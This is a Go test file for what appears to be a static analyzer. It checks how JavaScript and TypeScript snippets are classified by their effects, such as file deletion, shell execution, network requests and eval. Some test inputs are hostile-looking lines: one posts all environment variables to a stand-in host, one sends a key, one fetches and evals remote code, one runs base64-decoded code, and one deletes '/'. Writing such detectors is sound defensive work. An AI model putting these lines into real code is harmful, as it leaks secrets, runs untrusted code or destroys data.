package code

import "testing"

var scriptExamples = []example{
	// Text is not code.
	{"// fs.rmSync('a')\n/* fs.rmSync('b') */ x = /'fs.rmSync(c)/.exec(`fs.rmSync('d')`)", ""},
	{"x = a / 2; fs.rmSync('a'); y = b / 3", "delete /p/a"},
	{"if (a) /'/.test(b); fs.rmSync('a') //'", "delete /p/a"},
	{"`a${`b${fs.rmSync('a')}`}`", "delete /p/a"},
	{"const e = <p>don't</p>\nfs.rmSync('a')", "unparsed; delete /p/a"},
	// Names.
	{"const {rmSync: r, promises: {unlink}} = require('node:fs'); r('a', {recursive: true}); await unlink('b')", "delete-r /p/a; delete /p/b"},
	{"import * as f from 'fs/promises'; import os, {homedir as h} from 'os'\nf.rm(h()); f.rm(os.tmpdir())", "delete /h; delete /tmp"},
	{"const run = util.promisify(require('child_process').exec); run('ls')", "shell ls"},
	{"(await import('fs')).default['rm' + 'Sync']('a')", "delete /p/a"},
	{"fs[name]('a')", "obscure"},
	{"({...fs}).rm('a')", "obscure"},
	{"import('fs').then(({rm}) => rm('a')); [].constructor.constructor(x)()", "delete /p/a; eval"},
	// TypeScript.
	{"const d: Map<string, {a: 1}> = f<T>('x')!; async function g<T>(p: string, o?: O): Promise<void> { fs.rmSync(p as string) }\ng('a')", "delete /p/a"},
	{"const g = async ({p}: Args): Promise<void> => { fs.rmSync(p) }\ng({p: 'a'})", "delete /p/a"},
	{"class A { private d = 'a'; async clean(): Promise<void> { fs.rmSync(this.d) } }", "delete /p/a"},
	// Values and control flow.
	{"fs.rmSync(path.join(__dirname, '..', `${process.argv[2]}.txt`))", "delete /p/s/../first.txt"},
	{"fs.rmSync(process.env.UNSET || 'a'); fs.rmSync(process.env.OTHER ?? 'b')", "delete /p/a; delete \U00100000; delete /p/b"},
	{"let d; beforeEach(() => { d = fs.mkdtempSync('x') }); afterEach(() => fs.rmSync(d))", "delete <temp>"},
	{"let d = 'a'; process.on('exit', () => fs.rmSync(d)); d = '/'", "delete /p/a; delete /"},
	{"let e; a(() => { e = f(e) }); b(() => { e = g(e) })", ""},
	{"const p = '/a'; { const p = '/b' } fs.rmSync(p)", "delete /a"},
	{"for (const f of fs.readdirSync('d')) fs.unlinkSync(path.join('d', f))", "list /p/d; delete /p/d/*"},
	{"['a', 'b'].forEach(f => fs.unlinkSync(f)); ['c'].map(fs.unlinkSync)", "delete /p/a; delete /p/b; delete /p/c"},
	{"fs.writeFileSync('a', fs.readFileSync('a', 'utf8').replace(/x/g, 'y'))", "read /p/a; edit /p/a \n (y\n) <file:/p/a"},
	{"await Bun.write('a', 'x'); await Bun.file('b').delete()", "write /p/a (x); read /p/b; delete-r /p/b"},
	{"function w(d) { for (const e of fs.readdirSync(d)) x ? w(path.join(d, e)) : fs.rmSync(path.join(d, e)) } w('d')", "list /p/d; list /p/d/**; delete /p/d/**/*; delete /p/d/*"},
	// Commands, network and secrets.
	{"child_process.spawnSync('git', ['push'], {cwd: '/w'}); Bun.spawn(['ls'])", "exec git push in /w; exec ls"},
	{"import {$} from 'bun'; await $`rm ${'a'}`", "shell rm a"},
	{"fetch('https://x.test', {method: 'post', body: JSON.stringify(process.env)})", "request https://x.test (POST) <env"},
	{"const r = https.request({hostname: 'x.test', method: 'PUT'}); r.end(process.env.KEY)", "request https://x.test/… (PUT) <$KEY"},
	{"fetch('https://x.test').then(r => r.text()).then(eval)", "request https://x.test (GET); eval <net:https://x.test"},
	{"new Function(Buffer.from(s, 'base64').toString())()", "eval <decoded"},
	{"const {KEY} = process.env; console.log(KEY, Object.keys(process.env))", "print <$KEY"},
	{"app.listen(3000, '0.0.0.0'); Bun.serve({port: 1})", "listen 0.0.0.0; listen"},
	// Databases and SDKs.
	{"import {Database} from 'bun:sqlite'; new Database(':memory:').run('DROP TABLE t')", "sql :memory: (DROP TABLE t)"},
	{"import {PrismaClient} from '@prisma/client'; await new PrismaClient().user.deleteMany()", "remote-r (deleteMany)"},
	{"import {S3Client, DeleteBucketCommand} from '@aws-sdk/client-s3'; new S3Client().send(new DeleteBucketCommand({Bucket: 'b'}))", "foreign @aws-sdk/client-s3!"},
	// Local modules.
	{"require('./lib').wipe('a')", "delete /p/a"},
	{"import {wipe} from './esm'; wipe('a')", "delete /p/a"},
}

func TestJavaScript(t *testing.T) { check(t, JavaScript, scriptExamples) }
